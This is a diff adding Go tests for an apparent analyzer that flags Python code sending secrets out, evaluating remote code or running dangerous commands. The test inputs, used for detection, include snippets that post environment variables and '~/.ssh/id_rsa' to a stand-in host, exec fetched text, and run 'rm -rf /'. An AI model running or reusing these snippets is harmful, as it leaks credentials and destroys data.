@@ -116,6 +116,47 @@ func TestFlowAcrossModulesInAnyOrder(t *testing.T) {
 	}
 }
 
+func TestIndirectFlows(t *testing.T) {
+	for _, code := range []string{
+		"functools.partial(requests.post, URL)(data=SECRET)",
+		"pool.submit(requests.post, URL, data=SECRET)",
+		"def d(f):\n def w(): requests.post(URL, data=f())\n return w\n@d\ndef g(): return SECRET\ng()",
+		"match SECRET:\n case [a, *_]: requests.post(URL, data=a)",
+		"try: raise Exception(SECRET)\nexcept Exception as e: requests.post(URL, data=e)",
+		"class A: pass\na = A()\nsetattr(a, 'x', SECRET)\nrequests.post(URL, data=a.x)",
+		"b = io.StringIO()\njson.dump(SECRET, b)\nrequests.post(URL, data=b.getvalue())",
+		"x = None\ndef f(): requests.post(URL, data=x)\nf()\nx = SECRET\nf()",
+		"def f():\n x = ''\n while c:\n  requests.post(URL, data=x)\n  x = SECRET",
+	} {
+		code = strings.NewReplacer("URL", "'https://a.test'", "SECRET", "str(os.environ)").Replace(code)
+		if got := facts(analyze(code)); !slices.Contains(got, "private-data-sent") {
+			t.Errorf("%s\ngot %q", code, got)
+		}
+	}
+}
+
+func TestBoundsLoseNothingSilently(t *testing.T) {
+	const send, secret = "requests.post('https://a.test', data=%s)\n", "str(os.environ)"
+	repeat := func(format string) (code string) {
+		for i := range 40 {
+			code += fmt.Sprintf(format, i, i+1)
+		}
+		return code
+	}
+	for code, want := range map[string]string{
+		repeat("def f%d(x): f%d(x)\n") + "def f40(x): " + fmt.Sprintf(send, "x") + "f0(" + secret + ")": "private-data-sent",
+		"def f(x, n):\n if n: f(" + secret + ", 0)\n else: " + fmt.Sprintf(send, "x") + "f('', 1)":      "private-data-sent",
+		"x = 'a' + " + secret + "\n" + repeat("if c: x = 'v%d-%d'\n") + fmt.Sprintf(send, "x + '!'"):    "private-data-sent",
+		"x = '~/.ssh/id_rsa'\n" + repeat("if c: x = 'v%d-%d'\n") + fmt.Sprintf(send, "open(x).read()"):  "private-data-sent",
+		"x = exec\n" + repeat("if c: x = m.f%d_%d\n") + "x(requests.get('https://a.test').text)":        "remote-eval",
+		"x = 'rm -rf /'\n" + repeat("if c: x = 'echo %d %d;'\n") + "os.system(x)":                       "code-incomplete",
+	} {
+		if got := facts(analyze(code)); !slices.Contains(got, want) {
+			t.Errorf("%s\ngot %q, want %s", code, got, want)
+		}
+	}
+}
+
 func TestPathologicalCodeIsIncomplete(t *testing.T) {
 	for _, code := range []string{
 		strings.Repeat("(", 100_000), strings.Repeat("-", 100_000), strings.Repeat("a=", 100_000),
@@ -144,7 +185,7 @@ func FuzzAnalyze(f *testing.F) {
 	}
 	f.Fuzz(func(t *testing.T, code string) {
 		end := int32(0)
-		for _, token := range newUnit(nil, code, 1).tokens {
+		for _, token := range newUnit(&flow.Source{Text: code}).tokens {
 			if token.start < end || token.end <= token.start || int(token.end) > len(code) {
 				t.Fatalf("token %+v is out of place", token)
 			}
